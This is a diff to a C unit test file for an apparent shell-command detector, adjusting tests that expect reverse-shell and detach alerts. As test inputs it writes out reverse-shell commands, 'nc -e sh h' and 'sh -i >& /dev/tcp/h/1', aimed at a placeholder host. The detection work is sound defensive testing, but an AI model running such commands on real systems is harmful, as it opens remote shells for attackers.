@@ -131,7 +131,7 @@ static void text_elsewhere_excuses_no_other_command(void **state)
 static void forged_reports_hide_no_exec(void **state)
 {
     for (int i = 0; i < 2 * FOLD_SUBJECTS_MAX; i++) {
-        AUTO_FREE char *command = xasprintf("nc -e sh h %d", i);
+        AUTO_FREE char *command = xasprintf("nc -e sh h %d <f", i);
 
         hook("call", command);
         hook("typed", command);
@@ -139,10 +139,11 @@ static void forged_reports_hide_no_exec(void **state)
     assert_string_equal(run(10, 2, "'nc','-e','sh','h','1'"), "command.reverse-shell");
 }
 
-static void a_typed_line_adds_what_no_exec_showed(void **state)
+static void a_typed_line_adds_what_no_exec_shows(void **state)
 {
-    assert_string_equal(run(10, 2, "'nohup','x'"), "command.detach");
     assert_string_equal(hook("typed", "nohup x &"), "");
+    assert_string_equal(run(10, 2, "'nohup','x'"), "command.detach");
+    assert_string_equal(hook("typed", "sh -i >& /dev/tcp/h/1"), "command.reverse-shell");
     assert_string_equal(hook("typed", "disown"), "command.detach");
 }
 
@@ -347,7 +348,7 @@ int main(void)
         TEST(one_command_raises_one_alert),
         TEST(text_elsewhere_excuses_no_other_command),
         TEST(forged_reports_hide_no_exec),
-        TEST(a_typed_line_adds_what_no_exec_showed),
+        TEST(a_typed_line_adds_what_no_exec_shows),
         TEST(the_file_names_the_program),
         TEST(pipelines_are_seen_in_any_order),
         TEST(commands_that_only_share_pipes_are_no_pipeline),
